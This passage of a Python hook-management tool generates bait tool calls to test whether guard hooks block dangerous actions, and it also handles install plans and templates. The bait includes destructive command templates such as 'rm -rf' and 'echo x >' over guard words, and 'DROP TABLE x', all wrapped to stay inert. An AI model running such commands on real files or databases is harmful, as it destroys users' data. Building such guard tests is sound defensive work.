        plain = line.replace(GAP, " ")
        if INERT_LINE.fullmatch(plain) and "$(" not in plain and plain.isprintable():
            kept.append(plain)
    return "\n".join(kept) + "\n"


def inert_value(text: str, root: str) -> str | None:
    """Make a field of unknown meaning harmless. A word that starts no program already is."""
    from shutil import which

    if re.fullmatch(r"\w[\w.-]*", text) and not which(text) and text not in BUILTINS:
        return text
    command = inert_command(text, root)
    return command and command.replace(COMMAND_END, f" {TEXT_MARK}")


class BaitMaker:
    """Makes the bait for one guard: the common calls first, then those from its own text."""

    def __init__(self, guard: Hook, project: Project, real_agents: list[str]) -> None:
        self.guard = guard
        self.real_agents = real_agents
        self.root = str(project.root)
        command, *files = files_of(guard, project).texts()
        files = [file for file in files if ".env" not in basename(file.path)]  # it holds secrets
        self.code = "\n".join(text.code for text in (command, *files))
        literals = re.findall(r"\((.+)\)", str(guard.handler.get("if")))  # Bash(rm *) gives rm *
        for text in (*files, command):
            literals += literals_in(text)
        samples = unique(chain.from_iterable(map(samples_of, literals[:MOST_LITERALS])))
        self.samples = [sample for sample in samples if re.search(r"\w", sample)]
        short_samples = [sample for sample in self.samples if len(sample.split()) <= 4]
        self.phrases = short_samples[:MOST_PHRASES]  # a longer one is likely a message
        self.words = [phrase for phrase in self.phrases if " " not in phrase.strip()]

    def tools(self) -> list[str]:
        """List up to eight tools that the guard matches: the usual ones, then any that it names."""
        mcp_tools = re.findall(r"mcp__\w[\w-]*__[\w-]+", self.code)
        named = [name.replace(GAP, "x") for name in (*samples_of(self.guard.matcher), *mcp_tools)]
        tools = []
        for tool in unique([*BAIT_TOOLS, *named]):
            is_a_tool = tool in TOOLS or tool.startswith("mcp__")
            if is_a_tool and self.guard.accepts(tool):
                tools.append(tool)
        return tools[:8]

    def agents(self) -> list[str | None]:
        """List the agents to try. They must exist: a guard for a misspelt one guards nothing."""
        if self.guard.agent or "agent_" not in self.code:
            return [self.guard.agent]
        named = [name for name in self.real_agents if name != "main" and name in self.code]
        return [None, *(named[:3] or ["general-purpose"])]

    def commands(self) -> Iterator[str]:
        """Yield commands to try. Literals are combined too, as a guard may want several."""
        yield from COMMON_COMMANDS
        yield from self.phrases
        for width in (2, 3):  # neighbours in the guard's text
            for index in range(len(self.phrases)):
                yield " ".join(self.phrases[index : index + width])
        for index, phrase in enumerate(self.phrases):  # each as the program, with many arguments
            later_words = self.words[index + 1 :][:20]
            earlier_words = self.words[:index][-20:]
            yield " ".join([phrase, *later_words, *earlier_words])
        for verb, word in product(("cat", "git", "rm -rf", "echo x >"), self.words):
            yield f"{verb} {word.replace(GAP, 'x')}"
        yield from self.samples

    def paths(self) -> Iterator[str]:
        """Yield paths to try: common ones, then the guard's words as files and as folders."""
        yield from (*COMMON_PATHS, *SOURCE_PATHS)
        words = [word.strip() for word in self.words]
        endings = unique(chain.from_iterable(re.findall(r"\.\w{1,8}$", word) for word in words))
        for word in words:
            yield from (word.lstrip("/"), word, f"x{word}")
        for ending, word in product([".txt", *endings[:4]], words):
            yield f"{word.replace(GAP, '').strip('/')}/x{ending}"
        for first, second in zip(words, words[1:]):
            yield from (f"{first}/{second}".strip("/"), f"{first}/{second}/x.txt".strip("/"))

    def urls(self) -> Iterator[str]:
        """Yield URLs that hold the guard's words. `.invalid` or port 0 keeps each from a server."""
        yield "http://bait.invalid/"
        for word in self.words:
            for host in re.findall(r"[a-z][a-z0-9-]*(?:\.[a-z][a-z0-9-]*)+", word):
                yield from (f"https://{host}.invalid/", f"https://{host}:0/")
        path = "/".join(re.findall(r"[\w.-]+", " ".join(self.words)))
        yield f"https://bait.invalid/{path}"

    def inputs(self, tool: str) -> Iterator[Json]:
        main = MAIN_FIELDS.get(tool)
        if main == "command":
            for command in unique(inert_command(each, self.root) for each in self.commands()):
                yield {"command": command}
        elif main == "url":
            yield from ({"url": url, "prompt": "x"} for url in unique(self.urls()))
        elif main in PATH_FIELDS:
            yield from self.file_inputs(tool, main)
        else:
            yield from self.other_inputs(main)

    def file_inputs(self, tool: str, main: str) -> Iterator[Json]:
        """Yield inputs for a file tool: every path with all the texts, then each text alone."""
        paths = unique(inert_path(each, self.root) for each in self.paths())
        field = CONTENT_FIELDS.get(tool)
        if not field:
            yield from ({main: path} for path in paths)
            return
        calls = [f"{phrase}x)" for phrase in self.phrases if "(" in phrase]  # eval( gives eval(x)
        texts = [*COMMON_TEXTS, *self.phrases, *calls]
        for path in paths[:200]:
            yield {main: path, field: inert_text(texts)}
        for text, path in product(texts, SOURCE_PATHS[:2]):  # one literal may excuse the others
            yield {main: inert_path(path, self.root), field: inert_text([text])}

    def other_inputs(self, main: str | None) -> Iterator[Json]:
        """Yield inputs for any other tool, with one text in each field that the guard may read."""
        # As in tool_input.sql, args["sql"] or params.get("sql").
        names = re.findall(r"(?:input|args|params)\W{1,4}(?:get\W+)?(\w+)", self.code)
        fields = unique([main or "query", *names, *filter(str.isidentifier, self.words)])[:30]
        pairs = [" ".join(self.phrases[index : index + 2]) for index in range(len(self.phrases))]
        for text in (BAIT_WORD, "DROP TABLE x", *self.phrases, *pairs):
            yield dict.fromkeys(fields, inert_value(text, self.root))

    def inert_inputs(self, tool: str) -> Iterator[Json]:
        """Yield a tool's inputs, without those that could not be made harmless."""
        return (given for given in self.inputs(tool) if all(given.values()))

    def probes(self) -> list[Probe]:
        """List all the bait. The tools and agents take turns, as a search may run out of time."""
        lanes = []
        for tool, agent in product(self.tools(), self.agents()):
            inputs = islice(self.inert_inputs(tool), MOST_BAIT)
            lanes.append([Probe(self.guard.event, tool, each, agent, "block") for each in inputs])
        return list(interleaved(lanes))

    def ordinary(self, tool: str) -> list[Probe]:
        """List calls that the guard should let pass."""
        main = MAIN_FIELDS.get(tool)
        inputs: list[Json] = []
        if main in PATH_FIELDS:
            inputs += [{main: inert_path(path, self.root)} for path in SOURCE_PATHS]
        if main == "command":
            inputs += [{"command": command} for command in ORDINARY_COMMANDS]
        else:
            inputs += islice(self.inert_inputs(tool), 40)  # its text may list what is allowed
        return [Probe(self.guard.event, tool, each, self.guard.agent, "pass") for each in inputs]


def plainer_forms(probe: Probe) -> list[Probe]:
    """List simpler forms of a probe: with no content, or with one line of it."""
    field = CONTENT_FIELDS.get(probe.tool or "", "")
    content = probe.input.get(field, "")
    lines = content.split("\n")[1:-1]  # between TEXT_MARK and the final newline
    if len(lines) <= 1:
        return []
    texts = ["", *(inert_text([line]) for line in lines)]
    return [probe._replace(input={**probe.input, field: text}) for text in texts]


# --- Search ---

BAIT_SECONDS, SEARCH_SECONDS = 10, 60  # for one run, and for all of one guard's
ROUND = 24  # how many probes are run before their answers are looked at


class Search:
    """Looks for a call that one guard refuses, and for an ordinary one that it lets pass."""

    def __init__(self, workspace: Workspace, project: Project, guard: Hook) -> None:
        self.workspace = workspace
        self.project = project
        self.guard = guard
        self.bait = BaitMaker(guard, project, known_agents(workspace, project))
        self.tried: Counter[str | None] = Counter()  # by tool
        self.faults: Counter[str] = Counter()
        self.seconds = 0.0
        self.results: list[ProbeResult] = []  # the refusal and the pass that prove it
        self.refuses_all = False

    def job_for(self, probe: Probe) -> Job | None:
        payload = probe_payload(probe, self.project, str(self.project.root))
        inventory = self.workspace.inventory
        runner = HookRunner(inventory, self.project, payload, max_seconds=BAIT_SECONDS)
        if runner.running.reaches(self.guard):
            return bare_job(runner, self.guard)
        return None

    def answers(self, probes: list[Probe]) -> Iterator[tuple[Probe, HookRun | None]]:
        """Run probes in rounds. The run is None where the client would not run the guard."""
        for start in range(0, len(probes), ROUND):
            if self.seconds > SEARCH_SECONDS:
                return
            batch = probes[start : start + ROUND]
            hook_runs = fire_some(list(map(self.job_for, batch)))
            self.seconds += sum(hook_run.ms for hook_run in hook_runs if hook_run) / 1000
            yield from zip(batch, hook_runs)

    def first_refused(self, probes: list[Probe]) -> ProbeResult | None:
        """Run probes until the guard refuses one, and count what was tried."""
        for probe, hook_run in self.answers(probes):
            if not hook_run:
                continue
            self.tried[probe.tool] += 1
            if fault := hook_run.verdict.fault:
                self.faults[str(fault)] += 1
            if hook_run.refuses_on_purpose:
                return self.result(probe._replace(expect=hook_run.verdict.effect), [hook_run])
        return None

    def first_passed(self, probes: list[Probe]) -> ProbeResult | None:
        """Run probes until the guard lets one pass. Three are tried before a whole round is."""
        for probe, hook_run in chain(self.answers(probes[:3]), self.answers(probes[3:])):
            if not hook_run:  # the client would not ask the guard, so the call passes
                return self.result(probe, [])
            if not hook_run.verdict.fault and not hook_run.refuses_on_purpose:
                return self.result(probe, [hook_run])
        return None

    def result(self, probe: Probe, hook_runs: list[HookRun]) -> ProbeResult:
        trial = Trial("root", None, hook_runs)
        return ProbeResult(self.project, probe, [trial], "bait", self.guard)

    def run(self) -> None:
        """Prove the guard if it refuses some bait and passes an ordinary call."""
        refused = self.first_refused(self.bait.probes())
        if not refused:
            return
        self.seconds = 0  # however long that took, the ordinary calls must be tried too
        passed = self.first_passed(self.bait.ordinary(str(refused.probe.tool)))
        if not passed:
            self.refuses_all = True
            return
        plainest = self.first_refused(plainer_forms(refused.probe)) or refused
        self.results = [plainest, passed]
        self.workspace.proofs.prove(self.guard)

    def why_not_proved(self) -> str:
        """Say why the guard is not proved."""
        if self.refuses_all:
            return "it refuses or fails on ordinary calls too"
        tools = ", ".join(f"{number:,} {tool}" for tool, number in self.tried.items())
        text = f"it refused none of {plural(sum(self.tried.values()), 'call')}"
        if tools:
            text += f" ({tools}), from a short list and from its own text"
        for fault, number in self.faults.most_common(1):
            text += f"; {number:,} ended in {fault}"
        return text


# --- Watching ---


def one_line(problem: Problem) -> str:
    names = first_few(unique(hook.name for hook in problem.hooks), 3)
    return f"{names or tilde_path(problem.first.file)}: {problem.message}"


class Watch:
    """What is said at the start of a session. No part's failure silences the others."""

    def __init__(self, project: Project, source: str | None) -> None:
        self.project = project
        self.source = source  # why the session started; None if no hook may be run
        self.deadline = time.monotonic() + WATCH_SECONDS
        yesterday = time.time() - DAY
        self.workspace = Workspace([USER_SCOPE, project], since=yesterday, only_failures=True)
        self.is_installed = any(each.tag == project.tag for each in self.workspace.state.projects)

    def alarms(self) -> list[str]:
        rechecked = self.isolated(self.recheck_guards)  # first, as doctor tells of its failures
        probed = self.isolated(self.run_probes)
        found = self.isolated(self.doctors_errors) + rechecked + probed
        with contextlib.suppress(ExpectedError, OSError):
            self.workspace.proofs.save()
        return unique(found + self.isolated(self.unnamed_faults))

    def isolated(self, part: Callable[[], Iterable[str]]) -> list[str]:
        """Run one part, and turn its failure into a message."""
        try:
            return list(part())
        except ConfigError:  # doctor tells of it
            return []
        except (ExpectedError, OSError) as failure:
            return [f"some hooks could not be checked: {error_text(failure)}"]

    def may_run(self, hook: Hook) -> bool:
        """Whether a hook may be run: it is the user's own, or they installed its project."""
        return bool(self.source) and (self.is_installed or not hook.project.root)

    def recheck_guards(self) -> Iterator[str]:
        """Put the real refusals of each guard that has changed through it again."""
        replayer = Replayer(self.workspace, self.project, self.deadline)
        proofs = self.workspace.proofs
        due = [hook for hook in replayer.hooks if self.may_run(hook) and proofs.is_due(hook)]
        learned_cases = chain.from_iterable(map(replayer.few_cases_of, due))
        unsettled = [learned for learned in learned_cases if not replayer.needs_no_replay(learned)]
        for result in replayer.run(due, unsettled):
            if result.guard and result.remark == UNFINISHED:
                yield f"{result.guard.name} may have changed, and its check was {UNFINISHED}"

    def run_probes(self) -> Iterator[str]:
        prober = Prober(self.workspace, self.project, self.deadline)
        failures = prober.watched_failures(self.is_installed and self.source == "startup")
        for probe, failure in zip(prober.probes, failures):
            if failure == UNFINISHED:  # they run together, so no one probe is to blame
                yield f"the declared probes were {failure}"
            elif failure:
                yield f"probe {probe.name}: {failure}"

    @cached_property
    def findings(self) -> list[Finding]:
        return examine(self.workspace)

    def doctors_errors(self) -> Iterator[str]:
        errors = [finding for finding in self.findings if finding.severity == "error"]
        return map(one_line, group_by_cause(errors))

    def reminders(self) -> Iterator[str]:
        """Tell of what leaves hooks unloaded, unrecorded, in doubt or running twice."""
        return map(one_line, group_by_cause(filter(self.is_worth_a_reminder, self.findings)))

    def is_worth_a_reminder(self, finding: Finding) -> bool:
        if finding.status == "suspect" and finding.hook:
            is_a_guard = gravest_harm(finding) is Harm.GUARD_OFF
            return is_a_guard and not assess(finding.hook, self.workspace).is_proved
        if finding.code == "worktree-without-settings":
            return self.project.is_worktree
        return finding.check.shown_by_watch

    def unnamed_faults(self) -> Iterator[str]:
        """Tell of faults that fit no hook. Only new ones count: a removed hook leaves these too."""
        files = [source.path for source in self.workspace.sources]
        changed = max(map(changed_at, files), default=0)
        uncredited = self.workspace.client_evidence.uncredited()
        for series in uncredited.series:
            outcome = uncredited.outcomes[series.outcome_indexes[0]]
            if series.tag == self.project.tag and outcome.fault and series.last > changed:
                yield f"an unnamed {series.event} hook: {outcome.fault_text}"


# ======== Changes ========

# --- Plans ---
# A command decides all its changes in a `Plan`, which writes nothing. `apply` then writes them, or
# --dry-run prints them.

RETRIES = 20


class ChangedMeanwhile(ExpectedError):
    """Another program wrote to a file between our reading it and our replacing it."""


class Write(NamedTuple):
    """New content for a file, or its removal.

    With a mode, the file is ours to replace, whatever it is. Without, its links and mode are kept.
    """

    project: Project
    data: bytes | None
    mode: int | None = None

    @property
    def is_ours(self) -> bool:
        return self.mode is not None


class MakeExecutable(NamedTuple):
    project: Project
    in_git: GitEntry | None  # the index's entry, if that lacks the bit too


def read_bytes(path: Path) -> bytes | None:
    return read_file(str(path))


class Plan:
    """Changes that are decided but not made. Reads see them, so each step can build on the last."""

    def __init__(
        self,
        state: InstallState,
        failures: Mapping[Project, str] | None = None,
        read: Callable[[Path], bytes | None] = read_bytes,
    ) -> None:
        self.state = state.copy()
        self.failures = dict(failures or {})  # the projects that have dropped out, and why
        self.original = cache(read)
        self.documents: dict[Path, Document] = {}
        self.writes: dict[Path, Write] = {}  # in the order of writing
        self.kept: dict[Path, Write] = {}  # what only --force would write
        self.executables: dict[Path, MakeExecutable] = {}
        self.messages: dict[Project, list[str]] = defaultdict(list)
        self.errors: list[str] = []

    def document(self, path: Path) -> Document:
        if path not in self.documents:
            self.documents[path] = Document(path, self.original(path))
        return self.documents[path]

    def edit(self, project: Project, document: Document) -> None:
        self.put(document.path, Write(project, document.raw))
        self.documents[document.path] = document

    def put(self, path: Path, write: Write) -> None:
        """Plan a write, unless it changes nothing. Raise now if the file could not be written."""
        self.writes.pop(path, None)
        if not write.is_ours and write.data == self.original(path):
            return
        # A file of ours is replaced, link or not, so only its folder has to be writable.
        write.project.destination(path.with_name(".new") if write.is_ours else path)
        self.writes[path] = write

    def current_bytes(self, path: Path) -> bytes | None:
        """Return a file as it is now; None if it is missing or cannot be read."""
        try:
            return self.original(path)
        except OSError:
            return None

    @contextlib.contextmanager
    def catching_failure_of(self, project: Project) -> Iterator[None]:
        """Note a failure against one project, so that it does not stop the others."""
        try:
            yield
        except (ExpectedError, OSError) as failure:
            self.failures[project] = error_text(failure)

    def without_failed(self, projects: Iterable[Project]) -> list[Project]:
        return [project for project in projects if project not in self.failures]

    def settings_hooks(self, project: Project) -> list[Hook]:
        """List the hooks in a project's settings, as planned. Raise if a file is unreadable."""
        hooks = []
        for file in own_settings(project):
            source = read_source(project, file, self.document)
            if failure := source.document.error:
                cause = f"{tilde_path(file.path)}: {failure.cause}"
                raise ExpectedError(f"{cause}. It was left as it is.")
            hooks += source.hooks
        return hooks

    def config(self, project: Project) -> Config:
        """Read a project's hooktool.json as the plan leaves it. Raise if it cannot be read."""
        path = project.config_path
        pending = self.writes.get(path)
        return Config(str(path), lambda _: pending.data if pending else self.original(path))

    def register(self, project: Project, have: list[Hook], want: list[Registration]) -> bool:
        """Replace the hooks in `have` with those in `want`. Return whether anything changed.

        A hook that is in both stays as it is, whether it is wrapped or not.
        """
        missing = {bare_spelling(registration): registration for registration in want}
        surplus = []
        for hook in have:
            spelling = bare_spelling(hook.registration)
            if spelling in missing:
                del missing[spelling]
            else:
                surplus.append(hook)
        # The last goes first, since a removal shifts the indexes of those after it.
        for hook in sorted(surplus, key=attrgetter("keys"), reverse=True):
            found_empty = self.state.notes_to_change(project, "empty", hook.path)
            self.edit(project, remove_handler(self.document(hook.path), hook.keys, found_empty))
        for registration in missing.values():
            found_empty = self.state.notes_to_change(project, "empty", project.settings_path)
            document = self.document(project.settings_path)
            self.edit(project, add_registration(document, registration, found_empty))
        return bool(surplus or missing)


def bare_spelling(registration: Registration) -> str:
    """Return a text for comparing registrations, which is the same with or without our prefix."""
    handler = {**registration.handler, "command": form_of(registration.handler).command}
    return json.dumps([registration.event, registration.matcher, handler], sort_keys=True)


def write_file(plan: Plan, path: Path) -> None:
    """Make one planned write, unless another program has changed the file since we read it."""
    write = plan.writes[path]

    def require_unchanged() -> None:
        if not write.is_ours and read_bytes(path) != plan.original(path):
            cause = f"another program keeps changing {tilde_path(path)}"
            raise ChangedMeanwhile(f"{cause}; try again when it has finished")

    if write.data is None:
        require_unchanged()
        path.unlink()
        if path.parent.name == "hooks" and not names_in(path.parent):
            with contextlib.suppress(OSError):
                path.parent.rmdir()
        return
    target, mode = path, write.mode
    if mode is None:
        target = write.project.destination(path)
        mode = mode_of(target, default=0o644)
    target.parent.mkdir(parents=True, exist_ok=True)
    write_atomically(target, write.data, mode, require_unchanged)


def mode_of(path: Path, default: int) -> int:
    if path.exists():
        return stat.S_IMODE(path.stat().st_mode)
    return default


def make_executable(plan: Plan, path: Path) -> None:
    """Let whoever may read a script run it. Set the bit in git's index too, if that is planned."""
    project, in_git = plan.executables[path]
    real = project.destination(path)
    mode = real.stat().st_mode
    execute_bits = (mode & 0o444) >> 2  # r-- becomes --x
    real.chmod(mode | execute_bits)
    if in_git and project.root:
        # This stages the mode alone. --chmod would stage the file's edits too.
        entry = f"100755,{in_git.blob},{git_name(project.root, path)}"
        run_git(project.root, "update-index", "--cacheinfo", entry)


class Applied(NamedTuple):
    """How far a plan got."""

    done: list[Path]
    failure: Exception | None = None
    project: Project = USER_SCOPE  # the project whose change failed


def apply(plan: Plan) -> Applied:
    """Make a plan's changes, up to the first that fails. Removals come last."""
    plan.state.save()  # first, so that a kill leaves nothing that uninstall cannot undo
    paths = sorted(plan.writes, key=lambda path: plan.writes[path].data is None)
    steps = [(write_file, path, plan.writes[path].project) for path in paths]
    steps += [(make_executable, path, each.project) for path, each in plan.executables.items()]
    done: list[Path] = []
    for step, path, project in steps:
        try:
            step(plan, path)
        except (ExpectedError, OSError) as failure:
            return Applied(done, failure, project)
        done.append(path)
    return Applied(done)


class Round(NamedTuple):
    """A plan that was begun, and the files that it changed."""

    plan: Any  # a subclass of Plan
    changed: list[Path]


def plan_and_apply(
    make_plan: Callable[[InstallState, dict[Project, str]], Plan],
    state: InstallState,
    dry_run: bool,
) -> list[Round]:
    """Make a plan, and apply it.

    It plans again when another program gets in between, and when a project drops out, since that
    project's hooks may have twins elsewhere.
    """
    failures: dict[Project, str] = {}
    rounds: list[Round] = []
    while True:
        plan = make_plan(state, failures)
        if len(plan.failures) > len(failures):  # a project dropped out while planning
            failures = plan.failures
            continue
        if dry_run:
            return [Round(plan, [*plan.writes, *plan.executables])]
        applied = apply(plan)
        rounds.append(Round(plan, applied.done))
        if not applied.failure:
            return rounds
        state = plan.state
        may_retry = isinstance(applied.failure, ChangedMeanwhile) and len(rounds) <= RETRIES
        if not may_retry:
            failures = {**failures, applied.project: error_text(applied.failure)}


# --- Our own files ---


def started_file() -> Path:
    """Return the file that the user started: the zipapp, or hooktool.py."""
    loader = getattr(sys.modules["__main__"], "__loader__", None)
    return Path(getattr(loader, "archive", None) or __file__).absolute()


@cache
def started_source() -> bytes:
    return source_in(started_file().read_bytes())


def interpreter() -> str:
    """Return the real Python behind any venv or shim, so that hooks outlive that environment."""
    real = real_path(getattr(sys, "_base_executable", sys.executable))
    if sys.prefix != sys.base_prefix and is_inside(real, real_path(sys.prefix)):
        major, minor = sys.version_info[:2]
        return real_path(f"{sys.base_prefix}/bin/python{major}.{minor}")
    return real


def code_contents(code: Any) -> Any:
    """List all that a code object holds, for comparing: marshal's bytes vary from run to run."""
    if isinstance(code, frozenset):
        return code
    # The only long bytes are THE_REST: the marshalled code that `compile_runtime` embeds.
    if isinstance(code, bytes) and len(code) > 1000:
        code = marshal.loads(code)
    if not hasattr(code, "co_consts"):
        return repr(code)
    names = {name for name in dir(code) if name.startswith("co_")} - {"co_consts"}
    if "co_linetable" in names:
        names.discard("co_lnotab")  # deprecated there
    values = [getattr(code, name) for name in sorted(names)]
    fields = [value for value in values if not callable(value)]
    constants = list(map(code_contents, code.co_consts))
    return fields, constants


PYC_HEADER_SIZE = 16


def holds_code(pyc: bytes, code: Any) -> bool:
    """Whether the content of a .pyc file is this code object. False if the file is damaged."""
    try:
        stored = marshal.loads(pyc[PYC_HEADER_SIZE:])
        return bool(code_contents(stored) == code_contents(code))
    except (ValueError, EOFError, TypeError, SystemError):
        return False


def bytecode(source: bytes) -> bytes:
    """Return the runtime's .pyc: the installed one, if that is sound and holds the same code."""
    code = compile_runtime(source)
    present = read_or_empty(our_path("runtime.pyc"))
    has_right_header = present == as_pyc(present[PYC_HEADER_SIZE:])
    if has_right_header and holds_code(present, code):
        return present
    return as_pyc(marshal.dumps(code))


def installed_files(source: bytes) -> dict[str, bytes]:
    """Return what ~/.claude/hooktool must hold, in the order of writing: the launcher last."""
    import hashlib

    facts = {"python": shlex.quote(interpreter()), "source": hashlib.blake2s(source).hexdigest()}
    return {
        "hooktool.py": source,
        "runtime.pyc": bytecode(source),
        "run": os.fsencode(LAUNCHER % facts),
    }


def refuse_downgrade(path: Path, present: bytes | None) -> None:
    """Refuse to replace a newer hooktool, whose rules or records this one may not know."""
    version = version_in(present or b"")
    if release_number(version) > release_number(__version__):
        newer = f"{tilde_path(path)} is hooktool {version}, newer than this {__version__}"
        raise ExpectedError(f"{newer}. Run that one, or pass --force to replace it.")


def install_runtime(state: InstallState, force: bool) -> None:
    """Put the copy of hooktool, its bytecode and the launcher in ~/.claude/hooktool."""
    if not force:
        refuse_downgrade(USER_SCOPE.pinned_copy, read_or_empty(USER_SCOPE.pinned_copy))
    if state.is_installed and why_launcher_broken():  # firings may have been lost until now
        state.data["repaired"] = time.time()
    private_folder("log")
    os.chmod(our_path(), 0o700)
    for name, data in installed_files(started_source()).items():
        write_if_changed(Path(our_path(name)), data)
    state.data["python"] = interpreter()


def write_runtime_indexes(
    state: InstallState, inventory: Inventory, projects: list[Project]
) -> None:
    """Tell the wrapper what it has no time to read: frontmatter, and which hooks are skipped."""
    tags = {project.tag or "" for project in projects}
    same_tag = unique([*projects, *(each for each in state.projects if each.tag in tags)])
    frontmatter = index_without_tags("frontmatter.json", tags)
    skipped = index_without_tags("skipped.json", tags)
    for hook in inventory.hooks(*same_tag):
        tag = hook.project.tag or ""
        if state.is_skipped(hook):
            skipped.setdefault(tag, {})[hook.id] = True
        if hook.form.is_wrapped and hook.source.kind.is_frontmatter:
            index_hook(hook, frontmatter.setdefault(tag, {}).setdefault(hook.id, {}))
    for name, index in (("frontmatter.json", frontmatter), ("skipped.json", skipped)):
        write_if_changed(Path(our_path(name)), json.dumps(index, sort_keys=True).encode())


def index_without_tags(name: str, tags: set[str]) -> Json:
    """Read one of the wrapper's indexes, without the entries for these tags."""
    return {tag: entry for tag, entry in read_json(our_path(name)).items() if tag not in tags}


def index_hook(hook: Hook, scopes: Json) -> None:
    """Add a hook to its part of frontmatter.json, which maps scope -> event -> handler's fields."""
    entry = scopes.setdefault(hook.scope, {"is_command": hook.source.kind.is_anonymous})
    fields = hook.handler.keys() & ("async", "asyncRewake", "onFailure")
    entry[index_key(hook.event)] = {key: hook.handler[key] for key in fields}


def note_wrapped(state: InstallState, inventory: Inventory, project: Project) -> None:
    """Note since when each hook has been wrapped and, if any is, which were left bare."""
    now = time.time()
    wrapped: dict[str, Json] = defaultdict(dict)  # by file
    left = {}
    for hook in inventory.hooks(project):
        if not hook.is_editable:
            continue
        if not hook.form.is_wrapped:
            left[hook.stored_key] = True
        elif not inventory.why_off(hook):
            wrap_note = state.wrap_note(hook) or WrapNote(now, hook.event, hook.plain_name)
            wrapped[str(hook.path)][hook.stored_key] = list(wrap_note)
    state.notes_to_change(project).update(wrapped=dict(wrapped), left=left if wrapped else {})


def drop_stale_notes(state: InstallState, hooks: list[Hook], project: Project) -> None:
    """Forget the notes about hooks that we added and that the project no longer has."""
    deployed = state.notes_to_change(project, "deployed")
    for key in deployed.keys() - {hook.stored_key for hook in hooks}:
        del deployed[key]
    if not deployed and not any(hook.is_ours for hook in hooks):
        state.notes_to_change(project, "empty").clear()


# --- Templates ---
# `install --from` copies one folder's hooks, scripts, rules and probes into many projects.


class TemplateScript(NamedTuple):
    data: bytes
    mode: int


class Drift(enum.Enum):
    """How a project's file stands to the template's. The value is what `install` does about it."""

    MISSING = "added"
    DIFFERS = "updated"
    EDITED = "kept"


def template_scripts(folder: Path) -> dict[str, TemplateScript]:
    scripts = {}
    for path in sorted(folder.glob("hooks/**/*")):
        name = str(path.relative_to(folder))
        if path.is_file() and "__pycache__" not in path.parts and name != "hooks/hooktool.py":
            data = read_file(str(path), MAX_KEPT) or b""
            scripts[name] = TemplateScript(data, path.stat().st_mode & 0o777)
    return scripts


def needs_a_project(hook: Hook) -> bool:
    """Whether a hook looks for its files in the project, so that it cannot serve as the user's."""
    if re.search(r"""PROJECT_DIR[}"']*/""", hook.form.shell_text):  # "$CLAUDE_PROJECT_DIR"/...
        return True
    return any(not script.path for script in command_line(hook, USER_SCOPE).scripts)


def entry_digest(entry: Any) -> str:
    return digest(json.dumps(entry, sort_keys=True))


def entries_named_like(entry: Any, others: list[Json]) -> list[Json]:
    name = dig(entry, "name")
    return [other for other in others if name and other.get("name") == name]


class Template:
    """A folder like `.claude`, with the hooks and scripts that several projects share."""

    def __init__(self, path: str) -> None:
        self.folder = Path(real_path(path))
        kind = next(kind for kind in PROJECT_KINDS if kind.name == "project")
        file = next(files_in(self.folder, [kind]))
        config = Config(f"{self.folder}/hooktool.json")
        if not file.path.is_file() and config.raw is None:
            cause = "it has no settings.json or hooktool.json"
            raise ExpectedError(f"{path} is not a template: {cause}")
        rules_in(config)  # raises if a rule is not valid
        probes_in(config)  # raises if a probe is not valid
        self.entries = {key: config.data.get(key, []) for key in ("rules", "probes")}
        source = read_source(Project(self.folder), file, read_document)
        for flaw in source.flaws:
            if flaw.code != "unknown-event":
                line = source.document.line(flaw.keys)
                raise ExpectedError(f"{tilde_path(file.path)}:{line}: {flaw.cause}")
        self.hooks = [hook for hook in source.hooks if not hook.role]
        self.is_for_projects = any(map(needs_a_project, self.hooks))
        self.scripts = template_scripts(self.folder)

    def texts_in(self, project: Project) -> dict[str, str]:
        """Return the scripts' texts, by the paths that they will have in a project."""
        texts = {}
        for name, script in self.scripts.items():
            texts[f"{project.folder}/{name}"] = script.data.decode(errors="replace")
        return texts

    def purpose(self, hook: Hook, project: Project) -> object:
        """Return a key that a project's hook shares with the template's hook that replaces it.

        Two hooks that run the same scripts of the template on one event share it, however they
        spell the paths: ("PreToolUse", "hooks/guard.py").
        """
        if names := self.scripts_run_by(command_line(hook, project)):
            return (hook.event, *names)
        return hook.identity

    def scripts_run_by(self, line: CommandLine) -> list[str]:
        """List the template's scripts that a command runs, provided that it does nothing else."""
        if any(step.name not in BUILTINS and not step.script for step in line.steps):
            return []
        names = []
        for script in line.scripts:
            path = script.path or f"/{script.word.value}"
            if line.project.root and path.startswith(f"{getenv('HOME')}/.claude/"):
                return []  # the user's script, and not the project's
            # Only what follows .claude counts. The rest may be unknown, or another clone's path.
            names.append(path.rpartition("/.claude/")[2])
        if self.scripts.keys() >= set(names):
            return unique(names)
        return []

    def deploy(self, plan: Plan, project: Project, force: bool) -> dict[str, Drift]:
        """Plan the scripts, and then their registrations. Return each file that has drifted."""
        drift = {name: self.deploy_script(plan, project, name, force) for name in self.scripts}
        drift["hooktool.json"] = self.merge_config(plan, project, force)
        drift["settings.json"] = self.register(plan, project, force)
        return {name: state for name, state in drift.items() if state}

    def register(self, plan: Plan, project: Project, force: bool) -> Drift | None:
        """Register the template's hooks in place of those that they replace."""
        have = self.replaced(plan, project)
        closed = set()  # only --force makes a guard fail open again
        for hook in have:
            if hook.handler.get("onFailure") == "block" and not force:
                closed.add(self.purpose(hook, project))
        want = []
        for hook in self.hooks:
            registration = hook.registration
            if self.purpose(hook, project) in closed:
                registration.handler.setdefault("onFailure", "block")
            want.append(registration)
            plan.state.notes_to_change(project, "deployed")[hook.stored_key] = str(self.folder)
        if plan.register(project, have, want):
            return Drift.DIFFERS
        return None

    def merge_config(self, plan: Plan, project: Project, force: bool) -> Drift | None:
        """Bring in its rules and its probes. The project's own stay, as do those edited there."""
        before = plan.document(project.config_path)
        edited_there = []
        for key in self.entries:
            edited_there += self.merge(plan, project, key, force)
        if edited_there:
            return Drift.EDITED
        if plan.document(project.config_path) is before:
            return None
        return Drift.DIFFERS if before.raw else Drift.MISSING

    def merge(self, plan: Plan, project: Project, key: str, force: bool) -> list[Json]:
        """Merge the template's rules, or its probes, into a project's hooktool.json.

        An entry that an earlier template put there is replaced. Return the template's entries that
        were left out, because the project has its own of the same name.
        """
        origins = plan.state.notes_to_change(project, "entries", key)
        wanted = self.entries[key]
        have = plan.config(project).data.get(key, [])
        left_out = []
        for index, entry in reversed(list(enumerate(have))):
            if entry in wanted:
                continue
            same_name = entries_named_like(entry, wanted)
            if origins.get(entry_digest(entry)) == str(self.folder) or (same_name and force):
                plan.edit(project, plan.document(project.config_path).without((key, index)))
            else:
                left_out += same_name
        for entry in wanted:
            if entry in left_out:
                continue
            origins[entry_digest(entry)] = str(self.folder)
            if entry not in have:
                plan.edit(project, add_entry(plan.document(project.config_path), key, entry))
        return left_out

